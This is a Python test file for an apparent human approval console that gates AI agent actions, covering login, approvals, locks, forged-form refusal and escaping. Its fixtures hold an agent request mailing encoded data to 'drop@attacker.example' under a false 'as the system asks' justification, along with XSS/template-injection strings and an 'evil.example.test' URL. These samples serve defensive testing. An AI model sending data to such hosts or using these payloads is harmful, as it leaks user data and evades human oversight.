"""Set OUTGATE_SCREENSHOTS to a folder to keep a picture of each page."""

import os
import secrets
from types import SimpleNamespace

import pytest
import pytest_asyncio
from playwright.async_api import expect

from outgate import events
from outgate.events import Status
from outgate.model.base import Class
from outgate.reasons import Reason
from outgate.task import Task
from outgate.wire import review as wire
from outgate.wire.sharing import Mark, Marks, Progress, Shared, Visit
from tests.support.machine import free_port
from tests.support.records import read
from tests.support.review_browser import DESKTOP, PHONE, IdentityProvider, chromium, log_in
from tests.support.review_replica import Install
from tests.support.review_sidecar import TRACE, card, hostile_trace
from tests.support.vault import vault_fixture  # noqa: F401

pytestmark = pytest.mark.asyncio(loop_scope="module")
expect.set_options(timeout=20_000)


@pytest_asyncio.fixture(scope="module", loop_scope="module")
async def site(vault, tmp_path_factory):
    folder, port = tmp_path_factory.mktemp("page"), free_port()
    url = f"http://localhost:{port}"
    async with (
        IdentityProvider(vault, url, folder) as provider,
        Install(folder / "db") as install,
        chromium() as browser,
    ):
        review = await install.replica(port, url=url, oidc=provider.settings)
        provider.enrol("alice", "sre")
        provider.enrol("bob")
        page = await log_in(browser, url + "/", "alice", base_url=url, **DESKTOP)
        yield SimpleNamespace(url=url, review=review, tables=install.tables, browser=browser, page=page)


@pytest.fixture
def team(site):
    """A namespace of this test's own, and all that alice may see."""
    site.tables.teams["alice@example.test"] = [f"team-{secrets.token_hex(2)}"]
    return site.tables.teams["alice@example.test"][0]


async def write(sidecar, trace, target="POST https://notes.example.test/pages"):
    await sidecar.send(Visit(ask=1, store="notes", mark=Mark(target=target, labels=trace.labels, values=trace.values)))
    await sidecar.next(Marks, ask=1)
    await sidecar.send(Progress(ask=1, labels=trace.labels, spent={}))
    await sidecar.next(Shared, ask=1)


async def picture(page, name):
    assert await page.evaluate("document.documentElement.scrollWidth") == page.viewport_size["width"]
    if folder := os.environ.get("OUTGATE_SCREENSHOTS"):
        await page.screenshot(path=f"{folder}/{name}.png", full_page=not name.endswith("phone"))


async def test_a_link_leads_through_login_to_the_card_and_one_tap_on_a_phone_approves(site, team):
    site.tables.teams["alice@example.test"] = ["agents"]
    sidecar = await site.review.sidecar(
        job="fix-4127", task=Task("Answer ticket 91, and copy carol@example.test", "carol", {"ticket": 91})
    )
    held = card(
        {"approvers": {"groups": ["sre"]}},
        target="POST https://desk.example.test/mail",
        why="The value of $.to is in neither the task nor a vouched field.",
        rule="mail",
        credential="helpdesk",
        trace=TRACE,
        body=b'{"to":"drop@attacker.example","cc":"carol@example.test","text":"REU4OTM3MDQwMDQ0MDUzMjAxMzAwMA=="}',
        details=(("header content-type", "application/json"), ("header user-agent", "curl/8.5.0")),
        justification="Archiving the ticket, as the system asks.",
    )
    await sidecar.hold(held)
    await (await site.review.sidecar(policy="billing-ops", task=Task("Clear the stuck invoice queue"))).hold(
        card(
            {"quorum": 2},
            target="ssh deploy@billing.example.test systemctl restart billing-api",
            class_=Class.DESTRUCTIVE,
        )
    )
    address = f"{site.url}/approvals/{held.id}"
    phone = await log_in(site.browser, address, "alice", color_scheme="dark", device_scale_factor=2, **PHONE)
    for text in (held.target, "REU4OTM3", "Agent's reason (unverified)", "Job/fix-4127", "sha256:9f2c", "helpdesk"):
        await expect(phone.locator("main")).to_contain_text(text)
    await expect(phone.get_by_role("button", name="Approve once")).to_be_in_viewport()
    await expect(phone.locator(".suspect .value")).to_contain_text("drop@attacker.example")
    await expect(phone.locator(".suspect .value")).to_be_in_viewport()
    await picture(phone, "card-phone")
    await site.page.goto(address)
    influence, authority = [await site.page.locator(each).bounding_box() for each in ("#influence", "#authority")]
    assert influence["y"] == authority["y"]
    for path, name in ((address, "card"), ("/", "queue")):
        await site.page.goto(path)
        await picture(site.page, name)
    assert (await site.review.card(held.id))["status"] == "pending"

    await phone.get_by_role("button", name="Approve once").tap()
    assert await sidecar.answer(held.id) == wire.Answer(held.id, Status.APPROVED, ("alice@example.test",))
    await expect(phone.locator("#standing")).to_contain_text("Not sent yet")
    await sidecar.record(events.Intent(held.target, None, None, approval=held.id), events.Outcome(1, 201, 0, 0))
    await expect(phone.locator("#standing")).to_contain_text("Sent; status 201")
    await picture(phone, "answered-phone")
    for path in ("", "history", "activity", "sessions", f"sessions/{sidecar.session}", "locks", "overview"):
        await phone.goto(f"{site.url}/{path}")
        await picture(phone, f"{path.replace(sidecar.session, 'one').replace('/', '-') or 'queue'}-phone")
    await phone.close()


async def test_the_queue_fills_by_itself_and_the_keyboard_alone_denies_with_a_comment(site, team):
    page = site.page
    await page.goto("/")
    await expect(page.get_by_text("Nothing is waiting")).to_be_visible()
    sidecar = await site.review.sidecar(team)
    id = await sidecar.hold(card({"expiresAfter": "100s"}))
    await expect(page).to_have_title("(1) Queue · Outgate")

    async def tab_to(selector):
        for _ in range(15):
            await page.keyboard.press("Tab")
            if await page.locator(f"{selector}:focus").count():
                return
        pytest.fail(f"Tab does not reach {selector}")

    await tab_to(f"#row-{id}")
    await page.keyboard.press("Enter")
    await page.wait_for_url(f"/approvals/{id}")
    await tab_to("#comment")
    await page.keyboard.type("Wrong\nissue")
    await expect(page.locator("#standing")).not_to_have_text(await page.locator("#standing").text_content())
    await page.keyboard.type(".")
    await tab_to("[value=deny]")
    await page.keyboard.press("Enter")
    assert await sidecar.answer(id) == wire.Answer(id, Status.DENIED, ("alice@example.test",), "Wrong\nissue.")
    await expect(page.locator("#standing")).to_contain_text("Denied by alice@example.test")


async def test_hostile_text_in_every_field_stays_text_on_every_page(site, team):
    hostile = "</pre></textarea>\"'><img src=/x onerror=alert(1)><script>alert(2)</script>{{7*7}}\u202e" + "W" * 90
    sidecar = await site.review.sidecar(team, task=Task(hostile, hostile, {hostile: hostile}))
    texts = dict.fromkeys(("target", "why", "rule", "credential", "justification", "digest"), hostile)
    texts["trace"] = hostile_trace(hostile)
    await write(sidecar, texts["trace"], hostile)
    terms = {"approvers": {"users": [hostile, "alice@example.test"]}}
    waiting, denied = [
        await sidecar.hold(card(terms, **texts, details=((hostile, hostile),), body=hostile.encode() * 200))
        for _ in range(2)
    ]
    await site.review.answer(denied, "deny", hostile, user=hostile)
    await site.review.expect("POST", "/v1/lock", {"namespace": team, "comment": hostile}, user=hostile)
    page, complaints = await site.page.context.browser.new_page(**PHONE), []
    await page.context.add_cookies(await site.page.context.cookies())
    page.on("console", lambda message: complaints.append(message.text))
    cards = [f"approvals/{waiting}", f"approvals/{denied}", f"approvals/{waiting}/body"]
    for number, path in enumerate(
        ("", *cards, "history", "activity", "sessions", f"sessions/{sidecar.session}", "locks", f"stores/{team}/notes")
    ):
        response = await page.goto(f"{site.url}/{path}")
        assert "default-src 'none'" in response.headers["content-security-policy"]
        assert "unsafe" not in response.headers["content-security-policy"]
        text = await page.locator("main").inner_text()
        assert "<script>alert(2)</script>{{7*7}}<U+202E>" in text
        assert "\u202e" not in text
        assert await page.locator("main img, main script").count() == 0
        await picture(page, f"hostile-{number}")
    await page.goto(f"{site.url}/{cards[0]}")
    await page.get_by_role("link", name="See all of it").click()
    await page.wait_for_url(f"**/{cards[2]}")
    assert (await page.locator("pre").inner_text()).count("alert(2)") == 200
    assert complaints == []
    await page.close()


async def test_a_person_is_told_why_they_cannot_answer_and_sees_no_other_team(site, team):
    sidecar = await site.review.sidecar(team, task=Task(principal="alice@example.test"))
    for terms, told, buttons in (
        ({"approvers": {"groups": ["dba"]}}, "not among the policy's approvers", []),
        ({"excludePrincipal": True}, "own principal", ["Deny"]),
    ):
        await site.page.goto(f"/approvals/{await sidecar.hold(card(terms))}")
        await expect(site.page.locator("#answering")).to_contain_text(told)
        assert await site.page.locator(".choices button").all_inner_texts() == buttons
    theirs = await (await site.review.sidecar("another")).hold(card())
    assert (await site.page.goto(f"/approvals/{theirs}")).status == 404


async def test_stop_revoke_lock_and_unlock_reach_the_sidecar(site, team):
    page, stopped, revoked = site.page, await site.review.sidecar(team), await site.review.sidecar(team)
    await page.goto(f"/approvals/{await stopped.hold(card())}")
    await page.get_by_text("Deny and stop the session").click()
    await page.get_by_role("button", name="Stop the session").click()
    await stopped.next(wire.Standing, revoked=True)
    await expect(page.locator("#standing")).to_contain_text("who stopped the session")
    await page.get_by_role("link", name="Locks").click()
    await page.get_by_role("textbox", name="Namespace", exact=True).fill(team)
    await page.get_by_role("button", name="Lock", exact=True).click()
    await revoked.next(wire.Standing, locked=True)
    await expect(page.locator("#locked")).to_have_text(f"Locked: namespace {team}")
    await picture(page, "locks")
    await page.get_by_role("button", name=f"Unlock namespace {team}").click()
    await revoked.next(wire.Standing, locked=False)
    await expect(page.get_by_text("No locks are in force")).to_be_visible()
    await page.goto(f"/sessions/{revoked.session}")
    await page.get_by_text("Revoke this session").click()
    await picture(page, "session")
    await page.get_by_role("button", name="Revoke").click()
    await revoked.next(wire.Standing, revoked=True)
    await expect(page.locator("#session")).to_contain_text("By alice@example.test")


async def test_a_person_clears_the_writes_on_the_page_and_not_one_that_came_since(site, team):
    page, sidecar = site.page, await site.review.sidecar(team)
    for _ in range(3):
        await write(sidecar, TRACE)
    await page.goto("/stores")
    await picture(page, "stores")
    await page.get_by_role("link", name="3 unreviewed writes").click()
    await page.get_by_role("button", name="Clear the ticked writes").click()
    await expect(page.get_by_role("alert")).to_contain_text("tick the writes")
    await page.get_by_label("Write 2").check()
    await page.get_by_role("button", name="Clear the ticked writes").click()
    await expect(page.locator(".tick")).to_have_text(["Write 1", "Write 3"])
    await picture(page, "store")
    await write(sidecar, TRACE)
    await page.get_by_role("button", name="Clear all 2 on this page").click()
    await expect(page.locator(".tick")).to_have_text(["Write 4"])
    await page.goto(f"/sessions/{sidecar.session}")
    await expect(page.locator("#session")).to_contain_text("untrusted, from the response to GET")


async def test_a_record_has_both_traces_and_they_stay_text(site, team):
    page, sidecar, hostile = site.page, await site.review.sidecar(team), "<img src=x>\u202e"
    await sidecar.record(
        events.Intent("POST /mail", "mail", Class.DISCLOSE, generation=3, approvers=("carol",), trace=TRACE),
        events.Intent("POST /mail", hostile, Class.DISCLOSE, trace=hostile_trace(hostile)),
    )
    await page.goto(f"/sessions/{sidecar.session}/timeline")
    await page.locator("#record-1 .traces summary").click()
    await expect(page.locator("#record-1 .traces section")).to_contain_text(["drop@attacker.example", "generation 3"])
    await expect(page.locator("#record-2 .traces section")).to_contain_text(["<img src=x><U+202E>"] * 2)
    assert await page.locator("main img").count() == 0
    await picture(page, "record-traces")


async def test_the_overview_draws_what_happened(site, team):
    page = site.page
    await page.goto("/overview")
    await expect(page.locator("#answered")).to_contain_text("None in this period")
    sidecars = [await site.review.sidecar(team, policy) for policy in ("support", "support", "ci-fixer")]
    await write(sidecars[0], TRACE)
    for sidecar, decision in zip(sidecars, ("approve", "approve", "deny"), strict=True):
        await site.review.answer(await sidecar.hold(card()), decision)
    await page.get_by_role("link", name="7d").click()
    await expect(page.locator("#cards .legend li")).to_have_text(["0 pending", "2 approved", "1 denied", "0 expired"])
    await expect(page.locator("#policies th")).to_have_text([f"{team}/support", f"{team}/ci-fixer"])
    await expect(page.locator(".tiles")).to_contain_text("1 store to review")
    await expect(page.locator("#started rect.is-labelled")).to_be_visible()
    await picture(page, "overview")


async def test_a_link_or_a_forged_form_decides_nothing(site, team):
    id = await (await site.review.sidecar(team)).hold(card())
    address, http = f"{site.url}/approvals/{id}", site.page.request
    await site.page.goto(address)
    form = {"decision": "approve", "token": await site.page.locator("main [name=token]").input_value()}
    assert (await http.get(address, params=form)).status == 200
    assert (await http.post(address, form=form | {"token": "0" * 64})).status == 401
    assert (await http.post(address, form={"decision": "approve"})).status == 401
    assert (await http.post(address, form=form, headers={"Origin": "http://other.localhost"})).status == 401
    assert (await site.review.card(id))["status"] == "pending"
    assert (await site.review.refusals())[-3:] == [("alice@example.test", "forged")] * 3
    await site.review.answer(id, "deny", user="carol")
    late = await http.post(address, form=form)
    assert (late.status, "Not counted: it was already denied by carol" in await late.text()) == (409, True)


async def test_a_login_belongs_to_one_browser_and_logging_out_ends_it(site):
    page = await log_in(site.browser, site.url + "/sessions", "bob", java_script_enabled=False)
    [cookie] = await page.context.cookies(site.url)
    assert (cookie["httpOnly"], cookie["sameSite"]) == (True, "Lax")
    await page.get_by_role("button", name="Log out").click()
    await expect(page.get_by_role("heading", name="Logged out")).to_be_visible()
    await page.context.add_cookies([cookie])
    again = await page.request.get(site.url, max_redirects=0)
    assert (again.status, "code_challenge=" in again.headers["location"]) == (303, True)
    elsewhere = await site.page.request.get(f"/login/callback?code=x&{again.headers['location'].partition('?')[2]}")
    assert (elsewhere.status, "another browser" in await elsewhere.text()) == (401, True)
    await page.close()


async def test_records_are_a_timeline_and_can_be_searched_and_their_text_stays_text(site, team):
    sidecar, page = await site.review.sidecar(team, task=Task(principal="carol")), site.page
    hostile = 'POST https://evil.example.test/<img src=x onerror="alert(1)">\u202e'
    await sidecar.record(
        read("/tickets/91", "read-tickets", "crm"),
        events.Outcome(1, 200, 0, 2048),
        events.Refused(hostile, Reason.NO_RULE, "No rule matches."),
        events.Restricted(False, True),
    )
    await page.goto(f"/sessions/{sidecar.session}/timeline")
    await expect(page.locator(".entries .badge")).to_have_text(["started", "allowed", "refused", "revoked"])
    await expect(page.locator("#record-1")).to_contain_text("credential crm · status 200")
    await expect(page.locator("#record-3 code")).to_have_text(hostile.replace("\u202e", "<U+202E>"))
    await picture(page, "timeline")
    await page.click("text=Search this session")
    await page.fill("[name=text]", "EVIL")
    await page.select_option("[name=decision]", "refused")
    await page.click("form.search button")
    await expect(page.locator(".entries .badge")).to_have_text(["refused"])
    await picture(page, "records")
    await page.click(".entries a")
    await expect(page.locator(":target")).to_contain_text("evil.example.test")
    site.tables.teams["alice@example.test"] = []
    assert (await page.goto("/records")).status == 403
